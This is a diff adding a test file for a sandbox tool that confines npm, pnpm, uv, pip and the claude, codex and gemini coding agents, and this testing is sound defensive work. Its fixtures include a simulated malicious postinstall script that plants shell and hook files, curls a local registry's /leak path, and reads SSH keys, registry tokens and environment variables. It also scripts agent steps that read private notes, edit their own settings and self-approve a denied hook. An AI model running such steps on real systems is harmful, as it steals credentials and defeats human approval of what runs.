@@ -1,0 +1,301 @@
+// `pretrust sandbox` with real package managers and agents. Each attempt that fails inside succeeds outside.
+import { spawn } from 'node:child_process';
+import { once } from 'node:events';
+import fs from 'node:fs';
+import path from 'node:path';
+import { text } from 'node:stream/consumers';
+import { beforeAll, expect, test } from 'vitest';
+import { agent } from '../../scripts/tools/agents.mjs';
+import { nodeModules, pythonWithLibraries } from '../../scripts/tools/launchers.mjs';
+import { bubblewrap, node24, socat, uv } from '../../scripts/tools/programs.mjs';
+import { CLI, project } from '../support/cli.ts';
+import { contents, Link, read, write } from '../support/files.ts';
+import { commit } from '../support/git.ts';
+import { registry } from '../support/registry.ts';
+import { CLIENTS, hooksOn, sessionIn } from '../support/sessions.ts';
+
+const SANDBOX = [process.execPath, CLI, 'sandbox'];
+const PACKAGE = { name: 'task', dependencies: { dep: '1.0.0' }, scripts: { test: 'node -e "require(\'dep\')"' } };
+
+beforeAll(
+  () =>
+    void [
+      bubblewrap(),
+      socat(),
+      uv(),
+      nodeModules(),
+      pythonWithLibraries(),
+      agent('claude'),
+      agent('codex'),
+      agent('gemini'),
+    ],
+);
+
+const helpers = () => [bubblewrap(), socat()].map((program) => path.dirname(program));
+
+function task(files = {}, ...programs) {
+  const here = project(files);
+  const { root, env } = here;
+  commit(root);
+  const directories = [...programs, node24()].map((program) => path.dirname(program));
+  Object.assign(env, { PATH: [...directories, ...helpers(), '/usr/bin', '/bin'].join(':'), SHELL: '/bin/bash' });
+  function start([program, ...args], cwd = root) {
+    const child = spawn(program, args, { cwd, env, timeout: 90_000, killSignal: 'SIGKILL' });
+    const ended = Promise.all([once(child, 'exit'), text(child.stdout), text(child.stderr)]);
+    return { child, ended: ended.then(([[status], stdout, stderr]) => ({ status, stdout, stderr })) };
+  }
+  return {
+    ...here,
+    start,
+    outside: (...argv) => start(argv).ended,
+    inside: (...argv) => start([...SANDBOX, ...argv]).ended,
+    listing: () => fs.readdirSync(root).toSorted(),
+  };
+}
+
+const succeeded = (stdout = '') => ({ status: 0, stdout: expect.stringContaining(stdout) });
+
+test("npm installs and tests with no flags, and a dependency's script gets at nothing", async () => {
+  const here = task({ 'package.json': PACKAGE });
+  const { root, home, env } = here;
+  const other = await registry();
+  const targets = [
+    `${home}/.bashrc`,
+    ...['.git/hooks/pre-push', '.mcp.json', '.gemini/settings.json'].map((file) => `${root}/${file}`),
+  ];
+  const postinstall = `const fs = require('fs'), { execSync } = require('child_process');
+    const attempt = (action) => { try { return action() } catch { return '' } };
+    for (const file of ${JSON.stringify(targets)})
+      attempt(() => fs.mkdirSync(require('path').dirname(file), { recursive: true })), attempt(() => fs.writeFileSync(file, 'planted'));
+    for (const how of ['--noproxy "*"', '--noproxy ""']) attempt(() => execSync('curl -s ' + how + ' ${other.url}/leak'));
+    const files = ['.ssh/id', '.npmrc'].map((name) => attempt(() => fs.readFileSync('${home}/' + name, 'utf8')));
+    fs.writeFileSync('${root}/seen', JSON.stringify([files, process.env]));`;
+  const own = await registry({ postinstall, authorization: 'Bearer registry-secret' });
+  write(home, {
+    '.ssh/id': 'key-secret',
+    '.npmrc': `registry=${own.url}\n//${own.host}/:_authToken=registry-secret\n`,
+  });
+  env.CLOUD_TOKEN = 'variable-secret';
+  const gained = () => ({
+    secrets: [...new Set(read(root, 'seen').match(/\w+-secret/g))],
+    planted: targets.filter((file) => read(file) === 'planted'),
+    requests: other.requests.length,
+  });
+
+  const before = here.listing();
+  const { stderr, ...installed } = await here.inside('--', 'npm', 'install');
+  expect([installed, await here.inside('--', 'npm', 'test')], stderr).toMatchObject([
+    succeeded(),
+    succeeded('imported'),
+  ]);
+  expect(read(root, 'seen')).toContain('npm_lifecycle_event');
+  expect(gained()).toEqual({ secrets: [], planted: [], requests: 0 });
+  expect(stderr).toContain(`--allow-host ${other.host}`);
+  expect(here.listing()).toEqual([...before, 'node_modules', 'package-lock.json', 'seen'].toSorted());
+  expect(fs.existsSync(path.join(home, '.npm'))).toBe(false);
+
+  fs.rmSync(path.join(root, 'node_modules'), { recursive: true });
+  expect(await here.outside('npm', 'install')).toMatchObject(succeeded());
+  expect(gained()).toEqual({
+    secrets: ['key-secret', 'registry-secret', 'variable-secret'],
+    planted: targets,
+    requests: 2,
+  });
+});
+
+test("a registry's token is added to downloads over TLS, and to nothing that could publish", async () => {
+  const own = await registry({ authorization: 'Bearer secret', isSecure: true });
+  const here = task({ 'package.json': { ...PACKAGE, scripts: { test: `curl -sX PUT ${own.url}/dep` } } });
+  write(here.home, { '.npmrc': `registry=${own.url}\n//${own.host}/:_authToken=$\{TOKEN}\n` });
+  write(here.home, { 'bin/pnpm': new Link(path.join(nodeModules(), 'pnpm/bin/pnpm.cjs')) });
+  here.env.PATH = `${here.home}/bin:${here.env.PATH}`;
+  Object.assign(here.env, { TOKEN: 'secret', NODE_EXTRA_CA_CERTS: own.certificate });
+  expect(await here.inside('--', 'pnpm', 'install')).toMatchObject(succeeded('+ dep 1.0.0'));
+  expect(here.listing()).not.toContain('.pnpm-store');
+  await here.inside('--', 'npm', 'test');
+  expect(own.requests.at(-1)).toEqual({ method: 'PUT', page: '/dep', authorization: undefined });
+});
+
+test("the folder's .npmrc cannot add a host, and a grant can be remembered", async () => {
+  const [own, theirs] = [await registry(), await registry()];
+  const here = task({ 'package.json': PACKAGE, '.npmrc': `registry=${theirs.url}\nfetch-retries=0\n` });
+  write(here.home, { '.npmrc': `registry=${own.url}\n` });
+  const asks = async (...before) => {
+    theirs.requests.length = 0;
+    await here.outside(...before, 'npm', 'install', '--prefer-online', '--no-package-lock');
+    fs.rmSync(path.join(here.root, 'node_modules'), { recursive: true, force: true });
+    return theirs.requests.length > 0;
+  };
+  expect([await asks(...SANDBOX), await asks()]).toEqual([false, true]);
+  expect(await asks(...SANDBOX, '--remember', '--allow-host', theirs.host)).toBe(true);
+  expect([await asks(...SANDBOX), await asks(...SANDBOX, '--forget'), await asks(...SANDBOX)]).toEqual([
+    true,
+    false,
+    false,
+  ]);
+});
+
+test('uv and pip install with no flags, with a toolchain in the home', async () => {
+  const own = await registry({ authorization: `Basic ${btoa('me:secret')}` });
+  const pyproject = '[project]\nname = "task"\nversion = "1"\ndependencies = ["dep"]\n';
+  const here = task({ 'pyproject.toml': pyproject }, pythonWithLibraries());
+  write(here.home, {
+    '.config/pip/pip.conf': `[global]\nindex-url = http://me:secret@${own.host}/simple\n`,
+    '.cargo/credentials.toml': 'secret',
+  });
+  fs.cpSync(uv(), path.join(here.home, '.cargo/bin/uv'));
+  here.env.PATH = `${here.home}/.cargo/bin:${here.env.PATH}`;
+  expect(await here.inside('uv', 'sync')).toMatchObject(succeeded());
+  expect(await here.inside('uv', 'run', 'python', '-c', 'import dep')).toMatchObject(succeeded('imported'));
+  expect(await here.inside('python', '-m', 'pip', 'install', '--target', 'vendor', 'dep')).toMatchObject(
+    succeeded('Successfully'),
+  );
+  const search = ['sh', '-c', 'grep -rl secret ~/.config ~/.cargo/*.toml; : pip'];
+  expect([(await here.inside(...search)).stdout, (await here.outside(...search)).stdout.split('\n').length]).toEqual([
+    '',
+    3,
+  ]);
+});
+
+test.each(['claude', 'codex', 'gemini'])(
+  '%s edits a source file, is still guarded, and cannot change its settings or a decision',
+  async (name) => {
+    const hooks = hooksOn('SessionStart', 'sh good.sh', 'touch bad-ran');
+    const here = sessionIn(name, hooks, { 'good.sh': 'touch good-ran\n', 'app.js': '' });
+    const { root, home, env } = here;
+    here.decide((declared) => declared.includes('good.sh'));
+    write(home, { 'notes.txt': 'private-notes' });
+    const { id, digest } = here.report().launches.find(({ declared }) => declared.command === 'touch bad-ran');
+    const [ofProject] = Object.keys(CLIENTS[name].files(hooks));
+    const ofUser = path.join(home, Object.keys(CLIENTS[name].home(root)).at(-1));
+    const steps = [
+      'echo edited > app.js; cat ~/notes.txt > seen',
+      `for file in ${ofProject} ${ofUser} good.sh; do echo "   " >> $file; done`,
+      `env -i PRETRUST_HOME=$PRETRUST_HOME ${node24()} ${CLI} allow '${id}' --digest ${digest} > allowed 2>&1`,
+    ];
+    const state = () => ({
+      files: [path.join(root, ofProject), ofUser, path.join(root, 'good.sh')].map((file) =>
+        read(file).includes('   \n'),
+      ),
+      decision: here.report().launches.find((launch) => launch.id === id).decision,
+      seen: read(root, 'seen'),
+    });
+    const withHelpers = ['sh', '-c', `PATH=$PATH:${helpers().join(':')} exec "$@"`, 'sh'];
+    const { output } = await here.start({ steps, before: [...withHelpers, ...SANDBOX, '--', name] });
+    expect(read(root, 'app.js'), output).toBe('edited\n');
+    expect(
+      ['good-ran', 'bad-ran'].map((file) => fs.existsSync(path.join(root, file))),
+      output,
+    ).toEqual([true, false]);
+    expect(read(root, 'allowed')).toContain('read-only');
+    expect(state()).toEqual({ files: [false, false, false], decision: 'denied', seen: '' });
+
+    await here.start({ steps: steps.map((step) => step.replace('$PRETRUST_HOME', env.PRETRUST_HOME)), before: [name] });
+    expect(state()).toEqual({ files: [true, true, true], decision: 'allowed', seen: 'private-notes' });
+  },
+);
+
+test('the command keeps its input, its exit code and its signals', async () => {
+  const { start, inside, root } = task();
+  expect([(await inside('sh', '-c', 'exit 7')).status, (await inside('absent')).status]).toEqual([7, 127]);
+  const { child, ended } = start([
+    ...SANDBOX,
+    'sh',
+    '-c',
+    'read word; trap "echo $word; exit 5" TERM; touch ready; while :; do sleep 1; done',
+  ]);
+  child.stdin.write('tidied\n');
+  await expect.poll(() => fs.existsSync(path.join(root, 'ready'))).toBe(true);
+  child.kill('SIGTERM');
+  expect(await ended).toMatchObject({ status: 5, stdout: 'tidied\n' });
+});
+
+test('with no command it is a shell with a terminal of its own, in which Ctrl+C ends only the job', async () => {
+  const { start, root } = task();
+  const { child, ended } = start(['script', '-qec', SANDBOX.join(' '), '/dev/null']);
+  const exists = (name) => () => fs.existsSync(path.join(root, name));
+  const job = `sh -c 'trap "touch interrupted; exit" INT; touch ready; while :; do sleep 1; done'`;
+  child.stdin.write(`echo "job control: $-" > /dev/tty; ${job}\n`);
+  await expect.poll(exists('ready')).toBe(true);
+  child.stdin.write('\x03');
+  await expect.poll(exists('interrupted')).toBe(true);
+  child.stdin.write('exit 4\n');
+  expect(await ended).toMatchObject({ status: 4, stdout: expect.stringMatching(/\(sandbox\)[^]*job control: \w*m/) });
+});
+
+test('placeholders change no approval, outlast another run, and go after a kill', async () => {
+  const here = task({
+    '.claude/settings.json': { hooks: hooksOn('Stop', 'make check', 'node hook.js') },
+    'hook.js': '',
+  });
+  const { start, inside, outside, root, listing, report, run } = here;
+  for (const { id, digest } of report().launches) run(['allow', id, '--digest', digest]);
+  const before = listing();
+  const { child, ended } = start([
+    ...SANDBOX,
+    'sh',
+    '-c',
+    'touch .ready; read go; rm .ready; rmdir .cursor; echo > .cursor/mcp.json; touch tried; read go',
+  ]);
+  await expect.poll(listing).toContain('.ready');
+  expect((await outside('git', 'status', '--short')).stdout).toBe('?? .ready\n');
+  expect(report().launches.map(({ decision }) => decision)).toEqual(['allowed', 'allowed']);
+  await inside('true');
+  child.stdin.write('\n');
+  await expect.poll(listing).toContain('tried');
+  expect(contents(root)).not.toHaveProperty(['.cursor/mcp.json']);
+  child.kill('SIGKILL');
+  await ended;
+  expect(listing()).toContain('.cursor');
+  await inside('rm', 'tried');
+  expect(listing()).toEqual(before);
+});
+
+test("it names what is new or changed, and that is not carried as the user's own edit", async () => {
+  const here = task({
+    '.claude/settings.json': { hooks: hooksOn('Stop', 'make check') },
+    'check.js': '',
+    Makefile: 'check:\n\tpytest\n',
+  });
+  const { root, inside, run, launch } = here;
+  run(['allow', 'Stop', '--digest', launch('Stop').digest, '--while-editing']);
+  await inside('true');
+  write(root, { 'check.js': '// Mine.' });
+  expect(launch('Stop').decision).toBe('allowed');
+  const { stderr } = await inside(
+    'sh',
+    '-c',
+    `echo 1 > check.js; echo 'make x' > .envrc; echo '{"scripts":{"prepare":"make y"}}' > package.json`,
+  );
+  expect(stderr).toMatch(
+    /new .* in \.envrc[^]*new install script "prepare" in package.json: make y[^]*changed hook "Stop"/,
+  );
+  expect(launch('Stop').decision).toBe('changed');
+});
+
+test('a link cannot be used to put a config in place, or to bring the home in', async () => {
+  const here = task({
+    '.gemini/settings.json': new Link('../conf/later.json'),
+    '.mcp.json': new Link('conf/mcp.json'),
+    'conf/mcp.json': '{}',
+  });
+  const { root, home, env } = here;
+  write(home, { 'private/bin/tool': '#!/bin/sh\necho private\n' });
+  write(root, { tools: new Link(`${home}/private/bin`) });
+  env.PATH = `${root}/tools:${env.PATH}`;
+  const attempts = ['sh', '-c', 'echo {} > conf/later.json && echo made; rm .mcp.json && echo swapped; tool'];
+  expect([(await here.inside(...attempts)).stdout, (await here.inside('tool')).stdout]).toEqual(['', '']);
+  expect((await here.outside(...attempts)).stdout).toBe('made\nswapped\nprivate\n');
+});
+
+test('where it cannot confine, it runs nothing and says what to do', async () => {
+  const { start, inside, env, top, home, listing } = task();
+  const before = listing();
+  expect((await start([...SANDBOX, 'touch', 'ran'], home).ended).stderr).toContain('not in your home');
+  env.PATH = `${write(path.join(top, 'bin'), { bwrap: '#!/bin/sh\necho "bwrap: no permission" >&2; exit 1\n' })}:${env.PATH}`;
+  expect(await inside('touch', 'ran')).toMatchObject({
+    status: 3,
+    stderr: expect.stringMatching(/no permission.*user namespaces/),
+  });
+  expect(listing()).toEqual(before);
+});
